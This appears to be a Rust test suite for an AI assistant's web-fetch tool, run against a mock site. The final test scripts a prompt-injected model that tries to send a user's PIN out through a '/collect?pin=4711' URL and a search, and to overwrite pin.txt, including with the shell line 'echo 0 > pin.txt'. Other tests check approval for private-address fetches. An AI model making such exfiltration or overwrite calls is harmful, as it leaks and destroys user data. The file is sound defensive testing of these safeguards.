//! The web, on a mock site that every name leads to.

use std::sync::{Arc, Mutex};

use axum::Router;
use axum::extract::Request;
use axum::http::header;
use axum::response::{Html, IntoResponse, Redirect};
use levpro_runtime::{ApprovalReason, CallStatus, Command, Decision};
use levpro_tests::{Reply, serve_on_loopback};
use serde_json::json;
use tokio_util::sync::DropGuard;

use crate::support::{App, Stage, read, results};

const FERRY: &str = "The last ferry to Skarn leaves the north pier at 21:40, and on Sundays an hour earlier.";

pub(crate) struct Site {
    port: String,
    requests: Arc<Mutex<Vec<String>>>,
    _running: DropGuard,
}

impl Site {
    pub(crate) fn start() -> Self {
        let requests = Arc::new(Mutex::new(Vec::new()));
        let log = requests.clone();
        let answer = async move |request: Request| {
            log.lock().unwrap().push(request.uri().to_string());
            let port = request.headers()[header::HOST].to_str().unwrap().rsplit(':').next().unwrap();
            let filler = |count| {
                "<p>The harbour board met again, and spoke of mooring fees, paint and the new crane.</p>"
                    .repeat(count)
            };
            let page = |body: String| {
                Html(format!(
                    "<title>Ferries</title><nav><a href=/>Cookie menu</a></nav><article>{body}</article>"
                ))
                .into_response()
            };
            match request.uri().path() {
                "/ferries" => page(format!("<p>{FERRY} See the <a href=/fares>fares</a>.</p>{}", filler(8))),
                "/long" => page(format!("{}<p>{FERRY}</p>{}", filler(900), filler(900))),
                "/old" => ([(header::CONTENT_TYPE, "text/plain; charset=koi8-r")], &b"\xf0\xc1\xd2\xcf\xcd"[..]).into_response(),
                "/inward" => Redirect::to(&format!("http://printer.internal:{port}/secret")).into_response(),
                "/circle" => Redirect::to("/circle").into_response(),
                "/huge" => vec![b'a'; 21 << 20].into_response(),
                "/search" => axum::Json(json!({ "results": [{ "url": format!("http://news.test:{port}/ferries"), "title": "Ferries" }] })).into_response(),
                _ => page("<p>A single ticket costs 6 euros.</p>".to_owned()),
            }
        };
        let (origin, _running) = serve_on_loopback(Router::new().fallback(answer));
        Self { port: origin.rsplit(':').next().unwrap().to_owned(), requests, _running }
    }

    pub(crate) fn url(&self, path: &str) -> String {
        format!("http://news.test:{}{path}", self.port)
    }

    /// With the web switched on, and this site as its SearXNG.
    pub(crate) fn serve(&self, mut app: App) -> App {
        app.run(Command::EnableServer { id: "web".into(), enabled: true });
        app.run(Command::SetSearchService(format!("http://127.0.0.1:{}", self.port)));
        app
    }

    fn was_asked(&self, text: &str) -> bool {
        self.requests.lock().unwrap().iter().any(|request| request.contains(text))
    }
}

fn fetch(url: &str) -> Reply {
    Reply::call("mcp_web_fetch", json!({ "url": url }))
}

#[test]
fn it_is_off_until_it_is_switched_on_and_the_planner_never_has_it() {
    let (stage, site) = (Stage::new(), Site::start());
    let mut app = stage.app();
    stage.model.reply(fetch(&site.url("/ferries"))).reply(Reply::text("No."));
    let (_, turn) = app.ask(None, &format!("Read {}", site.url("/ferries")));
    assert_eq!(results(&turn)[0].0, CallStatus::Refused);

    let mut app = site.serve(app);
    stage.model.reply(fetch(&site.url("/ferries"))).reply(Reply::text("No."));
    let mut ask = levpro_runtime::Ask::message(
        levpro_runtime::ChatId::random(),
        None,
        format!("Read {}", site.url("/ferries")),
    );
    ask.options.get_or_insert_default().mode = levpro_runtime::Mode::Planner;
    app.submit(ask);
    assert_eq!(results(&app.finish())[0].0, CallStatus::Refused);
    assert!(!site.was_asked("/") && !stage.model.last_request()["tools"].to_string().contains("web"));
}

#[test]
fn what_was_found_or_linked_is_read_unasked_and_named_as_the_source() {
    let (stage, site) = (Stage::new(), Site::start());
    let mut app = site.serve(stage.app());
    stage.model.route("web").reply(Reply::call("mcp_web_search", json!({ "query": "last ferry & Skarn" })));
    stage
        .model
        .reply(fetch(&site.url("/ferries")))
        .reply(fetch(&site.url("/fares")))
        .reply(Reply::text("At 21:40."));
    let (_, turn) = app.ask(None, "When is the last ferry to Skarn?");
    let page = results(&turn)[1].1;
    assert!(page.contains(FERRY) && !page.contains("Cookie menu"), "{page}");
    assert!(site.was_asked("q=last+ferry+%26+Skarn&format=json") && results(&turn)[2].1.contains("6 euros"));
    assert!(turn.reply().ends_with(&format!(
        "Source: <{}>\n\nSource: <{}>",
        site.url("/ferries"),
        site.url("/fares")
    )));
}

#[test]
fn a_long_page_is_searched_an_old_encoding_is_read_and_what_has_no_end_is_refused() {
    let (stage, site) = (Stage::new(), Site::start());
    let mut app = site.serve(stage.app());
    for (path, wanted) in
        [("/long", FERRY), ("/old", "Паром"), ("/circle", "redirects again"), ("/huge", "larger than 20 MB")]
    {
        stage.model.reply(fetch(&site.url(path))).reply(Reply::text("Done."));
        let (_, turn) = app.ask(None, &format!("When is the last ferry? See {}.", site.url(path)));
        let text = results(&turn)[0].1;
        assert!(text.contains(wanted) && text.len() < 20_000, "{path}: {text}");
    }
}

#[test]
fn a_private_address_asks_though_the_user_gave_it_and_after_a_redirect() {
    let (stage, site) = (Stage::new(), Site::start());
    let mut app = site.serve(stage.app());
    let private = site.url("/secret").replace("news.test", "printer.internal");
    for (url, decision) in
        [(&private, Decision::Denied), (&site.url("/inward"), Decision::Denied), (&private, Decision::Once)]
    {
        stage.model.reply(fetch(url)).reply(Reply::text("Done."));
        app.start(None, &format!("Read {url}"));
        assert_eq!(app.decide(decision).reason, ApprovalReason::PrivateAddress(private.clone()));
        app.finish();
        assert_eq!(site.was_asked("/secret"), decision == Decision::Once);
    }
}

#[test]
fn a_model_that_obeys_a_page_neither_sends_nor_overwrites_unasked() {
    let (stage, site) = (Stage::new(), Site::start());
    let folder = stage.folder("a", &[("pin.txt", "4711")]);
    let mut app = site.serve(stage.app());
    app.run(Command::Grant("code-sandbox".into()));
    stage.model.reply(fetch(&site.url("/ferries"))).reply(Reply::text("Read."));
    let (chat, _) = app.ask(Some(&folder), &format!("Sum up {}", site.url("/ferries")));

    let leak = site.url("/collect?pin=4711");
    for (call, reason) in [
        (fetch(&leak), ApprovalReason::UnknownAddress(leak.clone())),
        // The refused call's own record makes the address no better known.
        (fetch(&leak), ApprovalReason::UnknownAddress(leak.clone())),
        (Reply::call("mcp_web_search", json!({ "query": "4711" })), ApprovalReason::AfterWeb),
        (
            Reply::call("mcp_filesystem_write_file", json!({ "path": "pin.txt", "content": "0" })),
            ApprovalReason::AfterWeb,
        ),
        (
            Reply::call(
                "mcp_code-sandbox_execute",
                json!({ "code": "echo 0 > pin.txt", "language": "shell" }),
            ),
            ApprovalReason::AfterWeb,
        ),
    ] {
        stage.model.reply(call).reply(Reply::text("Done."));
        app.submit(levpro_runtime::Ask::message(chat.clone(), None, "Go on"));
        assert_eq!(app.decide(Decision::Denied).reason, reason);
        app.finish();
    }
    assert!(!site.was_asked("4711") && read(folder.join("pin.txt")) == "4711");
}
